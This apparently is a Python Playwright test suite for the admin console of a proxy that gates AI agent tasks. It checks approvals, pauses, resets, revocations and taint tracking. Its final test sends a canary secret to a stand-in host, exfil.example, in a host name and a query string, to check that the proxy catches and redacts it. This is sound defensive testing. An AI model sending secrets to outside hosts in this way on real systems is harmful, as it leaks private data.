"""What the console tells a person in a real browser is what happened."""

import json
import re
import secrets
from base64 import b64encode

import pytest
from playwright.sync_api import expect

from tests.proxy.console.helpers import PHONE, card_of, new_page, open_console
from tests.support import defer, eventually, reason
from tests.support.approvals import answer, in_background, pending, prompt

expect.set_options(timeout=30_000)

CANARY = "vq7hn2xk9lp4zt8rw3bc"
DECOY = [{"name": "decoy", "value": CANARY}]
LETTER = "The board will announce the merger with a northern supplier on the ninth of March"


@pytest.fixture(scope="module")
def sites(lab):
    shop, mail, hook = lab.site("till.example"), lab.site("post.example"), lab.site("127.0.0.1", tls=False)
    mail.route("/", f"<p>{LETTER}</p>")
    mail.route("/long", " ".join(b64encode(secrets.token_bytes(9)).decode() for _ in range(9999)))
    return shop, mail, hook


@pytest.fixture(scope="module")
def proxy(serve, sites):
    proxy = serve(start=False)
    # A name that the console answers to only because the policy gives it.
    proxy.console_url = f"http://console.example:{proxy.admin_port}"
    webhooks = [{"url": sites[2].url("/"), "events": ["approval"]}]
    alerts = {"console_url": proxy.console_url, "webhooks": webhooks}
    canaries = [{"name": "everywhere", "value": CANARY[::-1]}]
    proxy.write_policy({"alerts": alerts, "canaries": canaries, "limits": {"remembered_bytes": 20_000}})
    return proxy.start()


@pytest.fixture(scope="module")
def human(chromium):
    return chromium()


@pytest.fixture
def phone(human, proxy):
    page = open_console(human, proxy, **PHONE)
    page.home = page.url
    return page


@pytest.fixture(scope="module")
def desk(human, proxy):
    page = open_console(human, proxy)
    page.home = page.url
    return page


@pytest.fixture
def shop(sites):
    return sites[0]


@pytest.fixture
def task(proxy, shop):
    return proxy.task(origins=[shop.origin], approvals=True, canaries=DECOY)


def hold(task, url):
    before = len(pending(task))
    held = in_background(task.client().post, url)
    return held, eventually(lambda: pending(task)[before:])[0]


def confirm(page, name):
    with page.expect_navigation():
        page.get_by_role("button", name=name).click()


def test_an_alert_s_link_leads_through_signing_in_to_its_own_question(human, proxy, task, sites):
    shop, _, hook = sites
    other = proxy.task(origins=[shop.origin], approvals=True)
    hold(other, shop.url("/older"))
    held, approval = hold(task, shop.url("/buy"))
    alerts = eventually(lambda: [one for one in hook.requests if task.id.encode() in one.body])
    link = json.loads(alerts[0].body)["data"]["events"][0]["link"]
    assert link == f"{proxy.console_url}/console/?approval={approval['id']}"
    assert f"console at {proxy.console_url}/console/ (sign in with OUTGATE_ADMIN_TOKEN)" in proxy.stderr

    page = new_page(human, **PHONE)
    page.goto(link)
    for token in ("a wrong token at first", proxy.admin_token):
        page.get_by_label("token").fill(token)
        confirm(page, "Sign in")
    expect(page.locator("#queue article")).to_have_id(f"approval-{approval['id']}")

    answer(task, approval)
    assert held.result(30).text == "ok"
    page.goto(link, wait_until="commit")
    expect(page.locator("#finished")).to_contain_text("It was sent, and the site answered.")
    expect(page.locator("#queue article")).to_have_count(0)


def test_a_second_tap_neither_denies_the_first_nor_answers_the_next(phone, task, shop):
    held, first = hold(task, shop.url("/first"))
    _, second = hold(task, shop.url("/second"))
    phone.route("**/console.js", lambda route: route.fulfill(body="", content_type="text/javascript"))
    phone.goto(phone.home)
    # The first tap has arrived, but its answer is still on the way when the second is made.
    assert answer(task, first).is_success and held.result(30).text == "ok"
    phone.add_init_script("""addEventListener('DOMContentLoaded', () => setTimeout(() => {
        const button = document.querySelector('[value=approve]')
        button?.getAnimations().forEach(each => { each.pause(); each.currentTime = 700 })
        window.stopped = button?.getAnimations().length }))""")
    with phone.expect_navigation():
        card_of(phone, first).get_by_role("button", name="Approve").tap()

    notice, approve = phone.locator("#notice p"), card_of(phone, second).get_by_role("button", name="Approve")
    expect(notice).to_contain_text(re.compile(r"The previous request: approved\. It was sent.*/first", re.S))
    assert notice.bounding_box()["y"] > card_of(phone, second).bounding_box()["y"]
    assert phone.wait_for_function("window.stopped")
    approve.scroll_into_view_if_needed()
    assert (
        approve.evaluate("""button => { const {x, y} = button.getBoundingClientRect()
        return document.elementFromPoint(x + 9, y + 9).className }""")
        == "buttons"
    )
    assert shop.paths == ["/first"] and pending(task) == [second]


def test_an_answer_that_lost_says_what_won(desk, task, shop):
    held, approval = hold(task, shop.url("/buy"))
    desk.goto(desk.home)
    form = card_of(desk, approval).locator("form").get_attribute("action")
    answer(task, approval)
    assert held.result(30).text == "ok"

    with desk.expect_navigation():
        desk.evaluate(
            """action => { const form = document.getElementById('account')
            form.action = action; form.append(Object.assign(document.createElement('input'),
            {name: 'decision', value: 'deny'})); form.submit() }""",
            form,
        )

    expect(desk.locator("#notice")).to_contain_text("did not count. The admin had already approved it")


def test_the_page_follows_an_agent_that_hangs_up_and_then_retries(desk, proxy, task, shop):
    ended = proxy.task(origins=[shop.origin], approvals=True)
    hold(ended, shop.url("/ended"))
    request = f"POST /buy HTTP/1.1\r\nHost: {shop.authority}\r\nContent-Length: 0\r\n\r\n"
    wire = task.tls(shop).send(request)
    card, other = prompt(task), prompt(ended)
    desk.goto(desk.home)
    card, other = card_of(desk, card), card_of(desk, other)
    expect(card).to_contain_text("Approving sends exactly this request")

    ended.revoke()
    wire.close()
    expect(other.get_by_role("timer")).to_have_text("Task ended")
    expect(card).to_contain_text("The agent has stopped waiting. Approving sends nothing now.")
    with desk.expect_navigation():
        card.get_by_role("button", name="Approve").click()

    expect(desk.locator("#notice")).to_contain_text(
        re.compile("Not sent.*If the agent repeats it before", re.S)
    )
    assert not shop.connections
    assert task.tls(shop).send(request).response().text == "ok"
    expect(desk.locator("#notice")).to_contain_text("Approved. It was sent")


def test_a_finished_card_makes_way_on_a_phone(phone, task, shop):
    _, first = hold(task, shop.url("/first"))
    _, second = hold(task, shop.url("/second"))
    (page := phone).goto(phone.home)

    answer(task, first, "deny")

    expect(page.locator("#queue article")).to_have_count(1)
    expect(card_of(page, second)).to_be_in_viewport()
    expect(page.locator(f"#outcome-{first['id']} .tag")).to_have_text("Denied")


def test_a_stale_reset_changes_nothing(desk, proxy, sites):
    shop, mail, _ = sites
    task = proxy.task(origins=[shop.origin, mail.origin], canaries=DECOY)
    task.post(shop.url("/"), content=CANARY)

    def open_reset():
        desk.goto(f"{desk.home}tasks/{task.id}")
        desk.get_by_role("button", name=f"Reset {task.id}").click()

    open_reset()
    task.reset()  # the other operator
    task.get(mail.url("/"))
    confirm(desk, "Reset the task")
    expect(desk.locator("#notice")).to_contain_text("no longer frozen")
    assert reason(task.post(shop.url("/"), data={"text": LETTER})) == "taint"

    task.post(shop.url("/"), content=CANARY)
    open_reset()
    task.reset()
    task.post(shop.url("/"), content=CANARY)
    confirm(desk, "Reset the task")
    expect(desk.locator("#notice")).to_contain_text("stopped again since")
    assert reason(task.get(shop.url("/"))) == "task_frozen" and not shop.requests


def test_a_task_at_its_limit_is_reset_and_the_notice_ends_with_its_truth(desk, proxy, sites):
    shop, mail, _ = sites
    task = proxy.task(origins=[shop.origin, mail.origin], canaries=DECOY)
    task.get(mail.url("/long"))
    assert reason(task.post(shop.url("/"), data={"text": "Sharp and bright"})) == "taint_limit"

    desk.goto(f"{desk.home}tasks?id={task.id}")
    desk.get_by_role("button", name=f"Reset {task.id}").click()
    confirm(desk, "Reset the task")

    expect(desk.locator("#notice")).to_have_text("The task is reset.")
    assert task.post(shop.url("/"), data={"text": "Sharp and bright"}).text == "ok"
    task.post(shop.url("/"), content=CANARY)
    expect(desk.locator("#notice")).to_be_empty(timeout=15_000)


def test_revoking_twice_ends_on_the_list(desk, task):
    desk.goto(f"{desk.home}tasks?id={task.id}")
    desk.get_by_role("button", name=f"Revoke {task.id}").click()
    task.revoke()  # the first click

    confirm(desk, "Revoke the task")

    expect(desk.locator("#notice")).to_have_text("The task has already ended.")


def test_a_pause_shows_on_every_page_and_a_stale_resume_lifts_nothing(desk, phone, proxy, task, shop):
    defer(lambda: proxy.admin.delete("/v1/pause"))
    held, approval = hold(task, shop.url("/buy"))
    desk.goto(desk.home)

    phone.get_by_role("button", name="Pause", exact=True).tap()
    confirm(phone, "Pause all tasks")

    assert reason(held.result(30)) == "paused"
    expect(phone.locator("article", has_text=task.id).locator(".tag")).to_have_text("paused")
    assert phone.evaluate("document.documentElement.scrollWidth") == PHONE["viewport"]["width"]
    expect(desk.locator("#paused")).to_contain_text("All tasks are paused.")
    expect(desk.locator(f"#outcome-{approval['id']}")).to_contain_text(
        re.compile("Paused.*Nothing was", re.S)
    )

    phone.route("**/console.js", lambda route: route.fulfill(body="", content_type="text/javascript"))
    phone.reload()
    phone.get_by_role("button", name="Resume").tap()
    proxy.admin.delete("/v1/pause")
    proxy.admin.put("/v1/pause")  # for another incident
    confirm(phone, "Lift the pause")
    expect(phone.locator("#notice")).to_contain_text("Nothing was changed.")
    assert reason(task.client().get(shop.url())) == "paused" and not shop.connections

    phone.get_by_role("button", name="Resume").tap()
    confirm(phone, "Lift the pause")
    expect(phone.locator("#notice")).to_have_text("The pause is lifted.")
    expect(desk.locator("#paused")).to_be_empty()
    assert task.client().get(shop.url()).text == "ok"


def test_text_that_left_is_not_drawn_as_passed(desk, proxy, sites):
    shop, mail, _ = sites
    task = proxy.task(origins=[shop.origin, mail.origin], enforce=False)
    task.get(mail.url("/"))
    assert task.post(shop.url("/"), data={"text": LETTER}).text == "ok"
    scroll = json.dumps({"action": "scroll", "url": mail.url("/")})
    head = f"POST /v1/actions HTTP/1.1\r\nHost: x\r\nProxy-Authorization: {task.authorization}\r\n"
    assert task.socket().send(f"{head}Content-Length: {len(scroll)}\r\n\r\n{scroll}").response().is_success

    desk.goto(f"{desk.home}tasks/{task.id}")
    expect(desk.locator("#let-through")).to_contain_text(
        f"read on {mail.authority}, sent to {shop.authority}"
    )
    expect(desk.locator(".picture .flagged")).to_contain_text(
        [re.compile(f"{shop.authority}.*1 let through", re.S)]
    )
    expect(desk.locator(".picture .visited .note")).to_have_text(["1 passed"])

    desk.get_by_role("link", name="Its decisions").click()
    expect(desk.locator("tbody tr").nth(0)).to_contain_text(f"Kit: scroll {mail.authority}")
    expect(desk.locator("tbody tr").nth(1)).to_contain_text("Not stopped.")


def test_canaries_are_found_with_their_destinations_and_back_keeps_the_search(desk, proxy, task, shop):
    in_host = task.get(f"https://{CANARY}.exfil.example/").headers["outgate-event"]
    task.revoke()
    revoked = (
        task.socket()
        .send(
            f"GET http://exfil.example/?{CANARY[::-1]} HTTP/1.1\r\nHost: exfil.example\r\n"
            f"Proxy-Authorization: {task.authorization}\r\n\r\n"
        )
        .response()
    )
    assert reason(revoked) == "auth_required"

    desk.goto(f"{desk.home}decisions")
    desk.get_by_label("Reason").select_option("canary")
    confirm(desk, "Filter")
    rows = desk.locator("tbody tr")
    expect(rows.nth(0)).to_contain_text(revoked.headers["outgate-event"])
    expect(rows.nth(1)).to_contain_text("[redacted].exfil.example")
    assert CANARY not in desk.content() + proxy.stdout

    desk.get_by_label("Reason").select_option("")
    desk.get_by_label("Event id").fill(f" `{in_host.upper()}` ")
    confirm(desk, "Filter")
    expect(rows).to_contain_text([in_host])
    expect(rows).to_have_count(1)

    desk.go_back()
    expect(desk.get_by_label("Reason")).to_have_value("canary")
    expect(desk.get_by_label("Event id")).to_have_value("")
